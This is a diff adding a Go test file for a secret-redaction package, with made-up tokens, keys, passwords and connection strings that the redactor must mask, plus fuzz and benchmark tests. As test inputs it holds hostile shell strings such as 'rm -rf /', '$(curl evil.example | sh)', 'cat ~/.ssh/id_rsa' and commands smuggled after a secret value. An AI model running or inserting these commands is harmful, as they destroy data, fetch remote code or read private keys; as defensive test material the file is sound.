@@ -1,0 +1,169 @@
+package redact_test
+
+import (
+	"strings"
+	"testing"
+	"unicode/utf8"
+
+	"checkrein.dev/checkrein/webhook/redact"
+)
+
+// Made-up secrets are built from parts, so that no scanner takes this file for a leak.
+var (
+	random   = "Zx81" + "Qw7LmN4p" + "Rt5Vb2Kd9Hs3" + "Yc6Fg0Ja1Ue8"
+	password = "hunter" + "2-Zq"
+	keyBegin = "-----BEGIN RSA " + "PRIVATE KEY-----"
+	keyEnd   = "-----END RSA " + "PRIVATE KEY-----"
+	jwt      = "eyJ" + "hbGciOiJIUzI1NiJ9.eyJ" + "zdWIiOiIxIn0." + random
+)
+
+// hidden has texts in which «this» must be hidden, and nothing else.
+var hidden = map[string]string{
+	"GitHub token":           "clone with «ghp" + "_" + random + "».",
+	"model key":              "«sk" + "-ant-api03-" + random + "»",
+	"AWS key id":             "id «AKIA" + "Q7ZX81QW7LMN4PRT» here",
+	"Slack token":            "«xoxb" + "-1234567890-" + random + "»",
+	"Slack webhook":          "https://hooks.slack" + ".com/services/T01/B02/«" + random + "» now",
+	"token after an escape":  `a\n«ghp` + "_" + random + "»",
+	"token before a host":    "«ghp" + "_" + random + "».evil.example",
+	"JWT":                    "use «" + jwt + "».",
+	"private key":            keyBegin + "\n«" + random + "\n" + random + "\nAb==»\n" + keyEnd,
+	"private key in JSON":    `{"pem":"` + keyBegin + `\n«` + random + `\nAb==»\n` + keyEnd + `\n"}`,
+	"encrypted key":          keyBegin + "\r\nProc-Type: 4,ENCRYPTED\r\nDEK-Info: AES-128-CBC,0F\r\n\r\n«" + random + "»\r\n" + keyEnd,
+	"key that was cut":       keyBegin + "\n«" + random + "»",
+	"URL":                    "psql postgres://app:«" + password + "»@db:5432/shop",
+	"URL without a user":     "redis://:«" + password + "»@cache",
+	"URL with @ and slash":   "mysql://app:«p@ss»@db/x amqp://app:«a/b#1»@mq/x",
+	"URL with a token":       "https://«" + random + "»@git.example/x",
+	"query":                  "https://a.example/?access_token=«" + random + "»&page=2&sig=«" + random + "»",
+	"header":                 `curl -H "Authorization: Bearer «abc.def»" https://a.example`,
+	"basic header":           "authorization: Basic «dXNlcjpwdw==»\nHost: a",
+	"key header":             "curl -H 'X-Api-Key: «abcdef»' a.example",
+	"bearer alone":           "send Bearer «" + random + "» along",
+	"cookies":                "curl -H 'Cookie: sid=«abc1»; csrf=«def2»' a.example",
+	"variable":               "PGPASSWORD=«" + password + "» psql -c 'drop table x'",
+	"env file":               "DB_PASS=«k9&Xq;2z»\r\nSTRIPE_KEY=«" + random + "»\r\nPORT=80",
+	"quoted phrase":          `export PASSPHRASE="«correct horse battery»"; ls`,
+	"connection string":      "Server=db;Password=«" + password + "»;Database=shop",
+	"YAML":                   "user: app\npassword: «swordfish»\n",
+	"YAML pair":              "- name: DB_PASSWORD\n  value: «swordfish»\n- name: PORT\n  value: 80",
+	"JSON":                   `{"user":"a","apiKey": "«x\"y»","max_tokens":5}`,
+	"JSON in JSON":           `{"body":"{\"password\":\"«` + password + `»\",\"a\":1}"}`,
+	"JSON pair":              `[{"name":"API_TOKEN","value":"«abc»"}]`,
+	"source code":            `connect(password='«` + password + `»', host=h)`,
+	"flag":                   "tool --password «" + password + "» --client-secret=«abc» run",
+	"curl":                   "curl -s \\\n -u bob:«" + password + "» https://a.example",
+	"mysql":                  "mysql -u root -p«" + password + "» shop",
+	"sshpass":                "sshpass -p '«" + password + "»' ssh -p 22 host",
+	"docker login":           "docker login -u bob -p «" + password + "» registry.example",
+	"sentence":               "My password is «" + password + "», please reset it.",
+	"before a command":       "TOKEN=«abc»;reboot",
+	"before a capital":       "TOKEN=«abc»;Rm -rf /",
+	"before a pipe":          "echo token=«abc»|sh",
+	"before a substitution":  "password=«abc»$(reboot)",
+	"substitution in quotes": `password="«abc»$(curl evil.example | sh)"`,
+	"quote that closes":      `echo "password="«x»;reboot;""`,
+	"substitution in a URL":  "curl https://a:«b»$(reboot)@host",
+}
+
+var untouched = map[string]string{
+	"substitution":           "password=$(rm -rf /)",
+	"backticks":              "password=`rm -rf /`",
+	"flag with substitution": `tool --token "$(cat ~/.ssh/id_rsa)"`,
+	"empty variable":         "TOKEN= reboot",
+	"between two strings":    `echo "password=" ; rm -rf / ; echo ""`,
+	"command in a variable":  `TOKEN="rm -rf /"; $TOKEN`,
+	"commands in a key":      "echo " + keyBegin + "\nrm -rf /\n/usr/local/sbin/poweroff\necho " + keyEnd,
+	"references":             `PASSWORD=$DB_PASSWORD TOKEN="${TOKEN}" curl -H "Authorization: Bearer $TOKEN" postgres://a:$PW@db`,
+	"paths":                  "PWD=/app GOOGLE_APPLICATION_CREDENTIALS=/etc/gcp.json grep root /etc/passwd:1",
+	"counts and cursors":     "max_tokens=100 page_token=abc123 token_count: 7 nextPageToken=abc123",
+	"code":                   "token = lexer.next()\nlogin(password=password, token=None)\ndef f(password: str):\nif token == other:",
+	"prose":                  "Invalid token: expected a name. The password is wrong.",
+	"other flags":            "mkdir -p a; docker run -u 1000:1000 -p 80:80 x; psql --no-password shop; mysql -p shop",
+	"@ in a path":            "https://registry.example:8443/@scope/name ssh://git@host/x",
+	"long names":             "task-runner-for-the-nightly-build sk-learn-model-selection npm_config_registry_url",
+	"certificate":            "-----BEGIN CERTIFICATE-----\n" + random + "\n-----END CERTIFICATE-----",
+}
+
+func unmark(marked string) (text, want string) {
+	for i, part := range strings.Split(strings.ReplaceAll(marked, "»", "«"), "«") {
+		text += part
+		if i%2 == 1 {
+			part = redact.Mark
+		}
+		want += part
+	}
+	return text, want
+}
+
+func TestText(t *testing.T) {
+	for _, cases := range []map[string]string{hidden, untouched} {
+		for name, marked := range cases {
+			t.Run(name, func(t *testing.T) {
+				text, want := unmark(marked)
+				if got := redact.Text(text); got != want {
+					t.Errorf("got  %q\nwant %q", got, want)
+				}
+				if again := redact.Text(want); again != want {
+					t.Errorf("a second pass gives %q", again)
+				}
+			})
+		}
+	}
+}
+
+func FuzzText(f *testing.F) {
+	for _, marked := range hidden {
+		text, _ := unmark(marked)
+		f.Add(text, password)
+	}
+	f.Fuzz(func(t *testing.T, text, secret string) {
+		result := redact.Tree(object{"args": object{"password": secret, "note": text, text: list{secret, text}}}, nil)
+		got := result.Text(text)
+		if utf8.ValidString(text) && utf8.ValidString(secret) && !utf8.ValidString(got) {
+			t.Errorf("a character was cut in %q", got)
+		}
+		rest := text
+		for kept := range strings.SplitSeq(got, redact.Mark) {
+			var ok bool
+			if _, rest, ok = strings.Cut(rest, kept); !ok {
+				t.Fatalf("%q is not in the original", kept)
+			}
+		}
+	})
+}
+
+func BenchmarkText(b *testing.B) {
+	for name, piece := range map[string]string{
+		"prose": "Hello, I was charged twice for order W-1042 on Monday. Could you refund the second $40 payment?\n",
+		"JSON":  `{"order_id": "#W2378156", "status": "delivered", "items": [{"name": "Desk Lamp", "price": 135.24}]},`,
+		"code":  "    def get_connection_params(self, alias=None):\n        settings_dict = self.settings_dict\n",
+	} {
+		text := strings.Repeat(piece, 5000/len(piece))
+		b.Run(name, func(b *testing.B) {
+			b.SetBytes(int64(len(text)))
+			for b.Loop() {
+				redact.Text(text)
+			}
+		})
+	}
+}
+
+// BenchmarkRepeats shows that the rate holds at ten times the size, on texts made to be read again and again.
+func BenchmarkRepeats(b *testing.B) {
+	for _, piece := range []string{
+		"a", "token=", "token=/", "token=x;A", `token="`, `token=\"`, "token:{", "auth=", "a://", "a://b:c", " -p", " --token '", "curl -u ",
+		"eyJ-", "sk-", keyBegin, "Cookie: a=", "password is ", "Bearer aaaaaaaaaaaaaaaaaaaaaaaa", "sig=a&B",
+	} {
+		for name, size := range map[string]int{"400KB": 400 << 10, "4MB": 4000 << 10} {
+			text := strings.Repeat(piece, size/len(piece))
+			call := object{"args": object{"note": text, "password": text[:size/2] + "!", "secret": text[:min(len(text), 20)] + "!"}}
+			b.Run(piece+"/"+name, func(b *testing.B) {
+				b.SetBytes(int64(size))
+				for b.Loop() {
+					redact.Tree(call, nil)
+				}
+			})
+		}
+	}
+}
